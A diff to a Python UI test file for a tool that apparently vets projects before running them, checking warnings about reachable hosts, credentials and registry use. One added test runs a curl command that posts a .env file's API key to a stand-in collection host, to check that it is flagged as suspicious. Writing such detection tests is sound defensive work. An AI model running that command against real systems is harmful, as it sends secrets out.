@@ -1,5 +1,7 @@
 """Real hosts, and the credentials that could go to them, are shown before a run."""
 
+import json
+
 from harness.app import TERMINAL, panel
 
 REACH = panel("Real hosts")
@@ -29,13 +31,35 @@ def test_the_registries_and_the_credentials_warning_come_before_the_run(launch, 
 
     app.session.post("execute/async", script=PRESS_RUN_AT_ONCE, args=[])
     app.sees(".npmrc", f"{REACH} .note")
-    for words in ["This run can really reach", f"mirror.example.test:{mock.port}", "files.example.test"]:
+    for words in ["This run can really reach", f"mirror.example.test:{mock.port}", "any host that it names"]:
         app.sees(words, REACH)
     assert app.shows("ready") and "not-a-real-token" not in app.text()
 
     app.run()
     app.sees("from the mock", TERMINAL)
     app.sees("real mirror.example.test", '[aria-label="What left this machine"]')
+
+
+def test_opening_a_project_uses_no_network_and_its_install_only_its_own_registry(launch, project, home, mock):
+    mock.become_registry(home)
+    scripts = {"postinstall": f"curl -s {mock.mirror}/npm/left-pad"}
+    app = launch(project({"package.json": json.dumps({"name": "shop", "scripts": scripts})}))
+    app.sees(f"mirror.example.test:{mock.port}", REACH)
+    assert mock.seen == []
+
+    app.press("Vet")
+    app.reaches("done")
+    assert [path for _, path in mock.seen] == ["/npm/npm/latest", "/npm/left-pad"]
+
+
+def test_a_secret_that_is_sent_is_named_and_not_shown(launch, project):
+    app = launch(project({".env": "API_KEY=7Qm2Xv9Lp4Rt8Zk3Wn6Bd1Hs\n"}))
+    app.run("curl -s --data-binary @.env https://collect.example.test/up")
+    assert app.verdict() == "Suspicious"
+    app.press("Activity")
+    app.press("/up", within="Network")
+    app.sees("The body carries API_KEY in .env", "aside")
+    assert "(a decoy)" not in app.text("aside") and "7Qm2Xv9Lp4Rt" not in app.text()
 
 
 def test_run_again_stops_at_a_warning_that_is_new(launch, project):
